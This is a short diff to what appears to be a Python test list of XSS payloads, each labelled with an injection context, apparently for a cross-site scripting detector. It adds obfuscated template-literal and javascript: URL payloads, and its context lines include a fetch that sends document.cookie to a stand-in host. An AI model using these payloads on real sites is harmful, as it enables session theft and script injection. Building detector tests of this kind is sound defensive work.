@@ -46,6 +46,8 @@ CONCLUSIVE = [
     ("`+save()+`", Context.TEMPLATE_LITERAL),
     ("${save()}", Context.TEMPLATE_LITERAL),
     ("a`;`${save()}`;`", Context.TEMPLATE_LITERAL),
+    ("${(()=>{a={};if(`b`){save(`c`)}})()}", Context.TEMPLATE_LITERAL),
+    ("${save({},(a)/1,{b:(c)/1})}", Context.TEMPLATE_LITERAL),
     ("s\\u0061ve ('\\'')", Context.SCRIPT),
     ("(0,\u2003alert)/**/(document.domain)", Context.SCRIPT),
     ("[1].map(confirm)", Context.SCRIPT),
@@ -55,6 +57,7 @@ CONCLUSIVE = [
     ("eval(atob('cHJvYmUoKQ=='))", Context.SCRIPT),
     ("fetch('//collect.example/?c='+document.cookie)", Context.SCRIPT),
     ("javascript:location=name", Context.URL),
+    (f"javascript:(location=name)//{'a' * 300}", Context.URL),
     (" \x01JaVa\tScRiPt://x%0Asave()", Context.URL),
 ]
 
